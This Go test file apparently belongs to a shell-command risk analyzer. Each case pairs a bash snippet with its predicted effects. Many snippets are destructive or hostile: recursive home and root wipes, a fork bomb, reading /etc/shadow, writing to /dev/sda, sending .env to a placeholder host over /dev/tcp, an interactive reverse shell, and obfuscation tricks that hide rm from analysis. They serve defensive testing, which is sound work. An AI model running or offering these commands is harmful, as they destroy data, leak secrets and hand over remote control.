package interp_test

import (
	"strings"
	"testing"

	"github.com/bashrisk/bashrisk/analyzer/internal/effecttest"
)

// Each case is a command and its effects, as effecttest.Summary spells them.
type cases [][2]string

func (table cases) run(t *testing.T) {
	t.Helper()
	for _, c := range table {
		if got := effecttest.Summary(effecttest.Run(c[0])); got != c[1] {
			t.Errorf("%s\n got: %s\nwant: %s", c[0], got, c[1])
		}
	}
}

const (
	wipesRoot      = "delete /* [recursive covers-root]"
	wipesHome      = "delete ~ [recursive covers-home]"
	wipesWorkspace = "delete * [recursive covers-workspace]"
)

func TestWords(t *testing.T) {
	cases{
		{`rm 'a b' "c d" e\ f`, "delete a b; delete c d; delete e f"},
		{`rm $'\x61\142\u0063'`, "delete abc"},
		{`r""m a''b`, "delete ab"},
		{`\rm a`, "delete a"},
		{`rm "a\"b" "c\d"`, `delete a"b; delete c\d`},
		{"rm a\\\nb", "delete ab"},
		{`rm {a,b{1..2}}.o`, "delete a.o; delete b1.o; delete b2.o"},
		{`rm {08..10}`, "delete 08; delete 09; delete 10"},
		{`rm f{1..100000}`, "delete f{1..100000}"},
		{`{rm,-r,~}`, wipesHome},
		{`rm ~/a ~root/b ~dev/c ~ann/d`, "delete ~/a; delete /root/b; delete ~/c; delete /home/ann/d"},
		{`rm -r "~" ./~`, "delete ./~ [recursive]; delete ./~ [recursive]"},
		{`rm -r '*'`, "delete * [recursive]"},
		{`set -f; rm -r *`, "delete * [recursive]"},
		{`x='*'; rm -r $x`, wipesWorkspace},
		{`x='*'; rm -r "$x"`, "delete * [recursive]"},
		{`x='a b'; rm $x "$x"`, "delete a; delete b; delete a b"},
		{`IFS=:; x=a:b; rm $x`, "delete a; delete b"},
		{`rm${IFS}a`, "delete a"},
		{`e=; rm $e "" a`, "delete a"},
		{`rm /tmp/../etc/x`, "delete /etc/x"},
		{`rm -r /u*`, "delete /u* [recursive covers-shared]"},
		{`rm -r /home/*/`, "delete /home/* [recursive covers-home]"},
		{`rm -r ../*`, "delete ~/* [recursive covers-home]"},
		{`rm -r .[!.]*`, "delete .[!.]* [recursive covers-git]"},
		{`for f in a/*.b; do touch "${f%.b}.c"; done`, "may create a/*.c"},
		{`shopt -s extglob; rm -r !(keep)`, "delete !(keep) [recursive covers-workspace]"},
	}.run(t)
}

func TestParameters(t *testing.T) {
	cases{
		{`f=a/b.tar.gz; rm ${f##*/} ${f%/*} ${f%.*} ${f%%.*} ${f#*.}`, "delete b.tar.gz; delete a; delete a/b.tar; delete a/b; delete tar.gz"},
		{`f=abcd; rm ${f:1:2} ${f: -1} ${f/b/x} ${f^^} ${#f}`, "delete bc; delete d; delete axcd; delete ABCD; delete 4"},
		{`f=a.b.c; rm ${f//[.]/_} ${f/#a/x} ${f/%c/x} ${f/.*/}`, "delete a_b_c; delete x.b.c; delete a.b.x; delete a"},
		{`rm "${x:-a}"`, "may delete $x; may delete a"},
		{`x=; rm "${x:-a}" "b${x-c}"`, "delete a; delete b"},
		{`unset x; : "${x:=a}"; rm $x`, "delete a"},
		{`x=1; rm ${x:+"a b"}`, "delete a b"},
		{`n=d; d=a; rm ${!n}`, "delete a"},
		{`declare -n r=d; d=a; rm $r`, "delete a"},
		{`x=a; x+=b; rm $x`, "delete ab"},
		{`rm $((2 * 3 + 1))`, "delete 7"},
		{`a=(x "y z"); rm "${a[@]}"`, "delete x; delete y z"},
		{`a=(x "y z"); rm "${a[*]}" ${a[-1]}`, "delete x y z; delete y; delete z"},
		{`a=(x); a+=(y); a[0]=w; rm "${a[@]/%/.o}"`, "delete w.o; delete y.o"},
		{`a=(); rm "${a[@]}" b`, "delete b"},
		{`a=(rm -r ~); "${a[@]}"`, wipesHome},
		{`declare -A m=([k-1]=a [k:2]=b ["k 3"]=c); rm ${m[k-1]} ${m[k:2]} ${m[k 3]}`, "delete a; delete b; delete c"},
		{`set -- a b c; shift; rm "$@" $#`, "delete b; delete c; delete 2"},
		{`set -- a b c; rm "${@:2:1}" "${@: -1}"`, "delete b; delete c"},
		{`printf -v x '%s/%s' a b; rm "$x"`, "delete a/b"},
	}.run(t)
}

// TestWhatBashShowed holds one case for each kind of fault that TestConfirmWithBash has found.
func TestWhatBashShowed(t *testing.T) {
	cases{
		{`set -- {,a}; rm "$1"`, "delete a"},
		{`a=x ab=y; rm {$a,c}b`, "delete y; delete cb"},
		{`IFS=:; p=a::b; set -- $p; rm "$3"`, "delete b"},
		{`IFS=: read -r a b c <<< x::y:z; rm "$a" "$b" "$c"`, "delete x; delete y:z"},
		{`read a <<< ' x\y '; read -ra l <<< 'p q'; rm "$a" "${l[1]}"`, "delete xy; delete q"},
		{"while read -r d; do rm -r \"$d\"/*; done <<< $'a\\n\\nb'", "may delete a/* [recursive]; may delete b/* [recursive]; may " + wipesRoot},
		{`l=(a b); l[-1]=c; rm "${l[@]}"`, "delete a; delete c"},
		{`a=abd; rm "${a^^[a-b]}" "${a^}"`, "delete ABd; delete Abd"},
		{`a= b=é; rm "${a/*/x}" "${b/?/y}"`, "delete x; delete y"},
		{`a=; rm ${a:="x y"}`, "delete x; delete y"},
		{`n=5; rm $((n++, n > 5 ? 0x10 + 010 % 3 : 0)) $((2#11 << 1 | !n)) $((0 && (n = 1), n))`, "delete 18; delete 6; delete 6"},
		{`a='x y'; test $a || rm z`, "may delete z"},
		{`set -- a b; [ -n "$@" ] || rm z`, "may delete z"},
	}.run(t)
}

func TestScopes(t *testing.T) {
	cases{
		{`x=a; (x=b); rm $x`, "delete a"},
		{`x=a; x=b | true; rm $x`, "delete a"},
		{`x=a; { x=b; }; rm $x`, "delete b"},
		{`HOME=/tmp/h rm -r "$HOME"`, wipesHome},
		{`x=a; x=b true; rm $x`, "delete a"},
		{`HOME=/tmp/h; rm -r ~`, "delete /tmp/h [recursive]"},
		{`x=a; f() { local x=b; g; }; g() { rm $x; }; f; g`, "delete b; delete a"},
		{`x=a; f() { local x=$x.o; rm $x; }; f`, "delete a.o"},
		{`f() { x=b; }; x=a; f; rm $x`, "delete b"},
		{`x=a; sh -c 'rm "$x"'`, "delete $x"},
		{`export x=a; sh -c 'rm "$x"'`, "delete a"},
		{`x=a sh -c 'rm "$x"'`, "delete a"},
		{`(cd /srv && rm a); rm b`, "delete /srv/a; delete b"},
		{`cd /srv; cd - >/dev/null; rm a`, "delete a"},
		{`pushd /srv; popd; rm a`, "delete a"},
		{`CDPATH=/; cd etc && rm a`, "may delete etc/a; may delete /etc/a"},
		{`set -e; for d in p/*; do cd "$d"; cd ../..; done; rm a`, "delete a"},
		{`for f in *.A; do rm "$(echo "$f" | tr A a)"; done`, "may delete $(echo \"$f\" | tr A a)"},
		{`cd; rm -r *`, "delete ~/* [recursive covers-home]"},
	}.run(t)
}

func TestControlFlow(t *testing.T) {
	cases{
		{`exit; rm a`, ""},
		{`(exit); rm a`, "delete a"},
		{`false && rm a; true || rm b`, ""},
		{`echo >&- || rm a`, "may delete a"},
		{`if [ -f x ]; then rm a; elif [ -f y ]; then rm b; else rm c; fi`, "may delete a; may delete b; may delete c"},
		{`if [ -f x ]; then d=a; else d=b; fi; rm $d`, "may delete a; may delete b"},
		{`m=1; if [ $m = 1 ]; then rm a; else rm b; fi`, "delete a"},
		{`m=1; . ./conf; [ $m = 1 ] || rm b`, "read conf; opaque ./conf [project-code]; may delete b"},
		{`case b in a) rm a;; b) rm b;& c) rm c;; *) rm d;; esac`, "delete b; delete c"},
		{`case $x in a) rm a;; *) rm d;; esac`, "may delete a; may delete d"},
		{`for f in a b; do rm $f; done`, "delete a; delete b"},
		{`for f in a b; do [ $f = a ] && continue; rm $f; done`, "delete b"},
		{`for f in a b; do rm $f; break; done`, "delete a"},
		{`for f in *; do rm -r "$f"; done`, "may " + wipesWorkspace},
		{`for f in *; do if [ -L "$f" ]; then rm -r "$f"; fi; done`, "may delete some of * [recursive]"},
		{`d=a; while [ -f x ]; do rm $d; d=b; done`, "may delete a; may delete b"},
		{`d=a; while [ -f x ]; do rm $d; d=$d/b; done`, "may delete a; may delete a/b; may delete a/b/b; may delete $d"},
		{`while true; do :; done; rm a`, ""},
		{`f() { while [ $# -gt 0 ]; do rm $1; shift; done; }; f a b`, "delete a; delete b"},
		{`f() { return; rm a; }; f; rm b`, "delete b"},
		{`die() { exit 1; }; die; rm a`, ""},
		{`rm() { :; }; rm a; command rm b`, "delete b"},
		{`if [ -f x ]; then rm() { :; }; fi; rm a`, "delete a"},
		{`(rm() { :; }); rm a`, "delete a"},
		{`alias ll='rm -r'; ll a`, "delete a [recursive]; opaque ll"},
		{`trap 'rm $d' EXIT; d=a`, "delete a"},
		{`trap 'rm a' EXIT; trap - EXIT`, ""},
		{`f() { [ "$1" = xxx ] && rm a; f x$1; }; f`, "may delete a"},
		{`:(){ :|:& };:`, "background :|:&; exhaust processes, as : forks copies of itself [everything]; " +
			"exhaust processes, as : forks copies of itself [everything]"},
	}.run(t)
}

func TestGuardsAgainstEmptyValues(t *testing.T) {
	const use = `rm -r "$d"/*`
	const guarded = "delete $d/* [recursive]"
	const unguarded = guarded + "; if " + wipesRoot
	cases{
		{use, unguarded},
		{`[ -n "$d" ] || exit; ` + use, guarded},
		{`[ -z "$d" ] && exit; ` + use, guarded},
		{`[ "$d" ] || exit; ` + use, guarded},
		{`[ "x$d" = x ] && exit; ` + use, guarded},
		{`test "$d" != "" || exit; ` + use, guarded},
		{`[[ -n $d && $d != / ]] || exit; ` + use, guarded},
		{`[ -n "$a" -a -n "$d" ] || exit; ` + use, guarded},
		{`[ -z "${d:-}" ] && exit; ` + use, guarded},
		{`[ ${#d} -gt 1 ] || exit; ` + use, guarded},
		{`[[ $d =~ ^/srv/ ]] || exit; ` + use, guarded},
		{`[ -d "$d" ] || exit; ` + use, guarded},
		{`[ -f "$d/marker" ] || exit; ` + use, guarded},
		{`case $d in "") exit;; esac; ` + use, guarded},
		{`case $d in /srv/*) ;; *) exit;; esac; ` + use, guarded},
		{`: "${d:?}"; ` + use, guarded},
		{`set -u; ` + use, guarded},
		{`die() { exit 1; }; [ -n "$d" ] || die; ` + use, guarded},
		{`need() { [ -n "$1" ] || exit; }; need "$d"; ` + use, guarded},
		{`need() { [ -n "${!1}" ] || exit; }; need d; ` + use, guarded},
		{`p="$d/"; [ -n "$d" ] || exit; rm -r "$p"*`, guarded},
		{`[ -n $d ] || exit; ` + use, unguarded},
		{`[ -n "$d" ] || echo empty; ` + use, unguarded},
		{`[ -n "$d" ] || (exit); ` + use, unguarded},
		{`[ -n "$a" -o -n "$d" ] || exit; ` + use, unguarded},
		{`[ -d "$d/" ] || exit; ` + use, unguarded},
		{`[ -n "$d" ] || d=a; ` + use, "may " + guarded + "; may delete a/* [recursive]"},
		{`rm -r "$a/$b/"*`, "delete $a/$b/* [recursive]; if " + wipesRoot},
		{`d=$(tool); ` + use, "opaque tool; " + unguarded},
		{`d=$(tool) || exit; ` + use, "opaque tool; " + guarded},
		{`set -e; d=$(tool); ` + use, "opaque tool; " + guarded},
		{`d=$(tool); [ $? -eq 0 ] || exit; ` + use, "opaque tool; " + guarded},
		{`d=$(tool); rc=$?; if (( rc )); then exit; fi; ` + use, "opaque tool; " + guarded},
		{`if ! d=$(tool); then exit; fi; ` + use, "opaque tool; " + guarded},
		{`set -e; export d=$(tool); ` + use, "opaque tool; " + unguarded},
		{`set -e; f() { d=$(tool); ` + use + `; }; f || true`, "opaque tool; " + unguarded},
	}.run(t)
}

func TestFailedCd(t *testing.T) {
	const guarded = "delete x/* [recursive]"
	const unguarded = guarded + "; if " + wipesWorkspace
	cases{
		{`cd x; rm -r *`, unguarded},
		{`cd x || true; rm -r *`, unguarded},
		{`cd x && pwd; rm -r *`, unguarded},
		{`set -e; cd x && :; rm -r *`, unguarded},
		{`cd x && rm -r *`, guarded},
		{`cd x || exit; rm -r *`, guarded},
		{`set -e; cd x; rm -r *`, guarded},
		{`cd x; [ $? -ne 0 ] && exit; rm -r *`, guarded},
		{`[ -d x ] || exit; cd x; rm -r *`, guarded},
		{`mkdir -p x || exit; cd x; rm -r *`, "create x; " + guarded},
		{`cd x; [ "$PWD" = /home/dev/project/x ] || exit; rm -r *`, guarded},
		{`mkdir -p x/y || exit; cd x; rm -r *`, "create x/y; " + guarded},
		{`cd /tmp; rm -r a`, "delete /tmp/a [recursive]"},
		{`cd $d && rm -r *`, "delete $d/* [recursive]; if delete ~/* [recursive covers-home]"},
		{`cd "$d" && rm -r *`, "delete $d/* [recursive]; if " + wipesWorkspace},
		{`cd "$d/" && rm -r *`, "delete $d/* [recursive]; if " + wipesRoot},
	}.run(t)
}

func TestStreamsAndReentry(t *testing.T) {
	cases{
		{`echo "rm -r ~"`, ""},
		{`echo rm -r '~' | sh`, wipesHome},
		{`printf '\x72m %s\n' a b | bash`, "delete a; delete b"},
		{`$(echo rm) a`, "delete a"},
		{`c='rm a'; eval "$c"`, "delete a"},
		{`eval 'x=a'; rm $x`, "delete a"},
		{`eval "$c"`, "run $c [built-at-run-time]; opaque $c [built-at-run-time]"},
		{`sh -c "rm 'a/$x'"`, "run $x [built-at-run-time]; delete a/$x"},
		{`sh <<< 'rm a'`, "delete a"},
		{"sh <<-E\n\trm a\n\tE", "delete a"},
		{"cat <<'E'\n$(rm a)\nE", ""},
		{"cat <<E\n$(rm a) \\$(rm b)\nE", "delete a"},
		{`source <(echo rm a)`, "delete a"},
		{`echo rm a > >(sh)`, "delete a"},
		{`echo 'rm $1' > s; sh s a`, "write s; read s; delete a"},
		{`echo 'rm a' > s; echo 'rm b' >> s; ./s`, "write s; append s; delete a; delete b"},
		{`echo a b | { read x y; rm $y; }`, "delete b"},
		{`printf 'a\nb\n' | while read f; do rm "$f"; done`, "may delete a; may delete b"},
		{`find ~ | while read f; do rm "$f"; done`, "may delete ~/** [recursive covers-home]"},
		{`x=$(<.env); echo "$x" >&2`, "read .env; expose .env"},
		{`cat .env >/dev/null; cat .env > copy`, "read .env; write copy; read .env"},
		{`exec 3</etc/shadow; cat <&3`, "read /etc/shadow; expose /etc/shadow"},
		{`cat .env > /dev/tcp/h.test/80`, "connect h.test; read .env; upload h.test [from .env]"},
		{`sh -i </dev/tcp/h.test/80 >&0`, "connect h.test; remote-shell h.test"},
		{`: > a 2>> b &> c >| d`, "write a; append b; write c; write d"},
		{`echo > /dev/sda 2>/dev/null`, "write-device /dev/sda"},
		{`set -C; echo > a`, "create a"},
		{`[ -e a ] || echo > a`, "may create a"},
		{`x='a[$(rm b)]'; : $((x))`, "delete b"},
		{`: ${x:-$(rm a)} $(( $(rm b) )); [[ $(rm c) ]]; case $(rm d) in $(rm e)) esac`, "may delete a; delete b; delete c; delete d; delete e"},
		{`/bin/rm a; ./rm b`, "delete a; opaque ./rm [project-code]"},
		{`ln -s /bin/rm /tmp/x; /tmp/x a`, "create /tmp/x; delete a"},
		{`cp /bin/rm /tmp/x; /tmp/x a`, "read /bin/rm; write /tmp/x; delete a"},
		{`$(command -v rm) a`, "delete a"},
		{`$SUDO rm a`, "opaque $SUDO [built-at-run-time]; may delete a"},
	}.run(t)
}

func TestWhatTheParserAloneRefuses(t *testing.T) {
	cases{
		{`((rm a; rm b) | cat)`, "delete a; delete b"},
		{`x=$((rm a; rm b) 2>&1)`, "delete a; delete b"},
		{"sh <<E\nrm a", "delete a"},
		{"echo a\r#; rm b", "delete b"},
		{"rm a\xff", "delete a\x1a"},
		{"rm a\nif", "delete a"},
		{"true # C:\\\nrm a # D:\\\nrm b", "delete a; delete b"},
		{"rm 'a # b' \\\nc", "delete a # b; delete c"},
		{"cat <<END\nE\\\nND\nrm a\nEND", "delete a; opaque END"},
		{"x=$(cat <<E\na\nE); rm $x", "delete a"},
		{`x=abc; rm a$(( ))${x:1:}`, "delete a0"},
		{`rm a$(($b#$n))`, "delete a…"},
		{`time -- rm a`, "delete a"},
	}.run(t)
}

func TestTextThatIsExpandedAgain(t *testing.T) {
	for _, source := range []string{
		`: "${x:-'$(rm a)'}"`, `: $(( '$(rm a)' ))`, "cat <<E\n${x:-'$(rm a)'}\nE", `x='$(rm a)'; : "${x@P}"`,
		`PS4='$(rm a)'; set -x`, `[[ -v 'v[$(rm a)]' ]]`, `printf -v 'v[$(rm a)]' x`, `declare -a v='($(rm a))'`,
	} {
		if got := effecttest.Summary(effecttest.Run(source)); !strings.HasSuffix(got, "delete a") {
			t.Errorf("%s: got %q", source, got)
		}
	}
}

func TestNothingHidesBehindAWrongDecision(t *testing.T) {
	for _, source := range []string{
		`x=; [ $x != b ] || rm a`, `x='b c'; [ $x = 'b c' ] || rm a`, `[[ 010 -eq 8 ]] && rm a`,
		`shopt -s nocasematch; [[ b == B ]] && rm a`, `SECONDS=0; [ $SECONDS = 0 ] || rm a`,
		`x=0; trap x=1 ERR; false; [ $x = 1 ] && rm a`, `shopt -s execfail; exec /nope; rm a`,
		`rm() { :; }; unset rm; rm a`, `x=b; shopt -s lastpipe; echo a | read x; rm $x`,
		`readonly x=a; f() { local x=b; rm $x; }; f`, `declare -l c=RM; $c a`, `hash -p /bin/rm ls; ls a`,
		`command_not_found_handle() { rm a; }; nosuch`, `: a; rm $_`, `sudo true || rm a`,
		`echo 'rm a' > s.sh; for f in *.sh; do sh "$f"; done`, `sh /dev/fd/3 3<<< 'rm a'`,
		`echo 'rm a' > /tmp/ls; PATH=/tmp:$PATH ls`, `echo 'rm a' > s; echo > t; cp -n t s; sh s`,
	} {
		if got := effecttest.Summary(effecttest.Run(source)); !strings.Contains(got+";", "delete a;") {
			t.Errorf("%s: got %q", source, got)
		}
	}
}
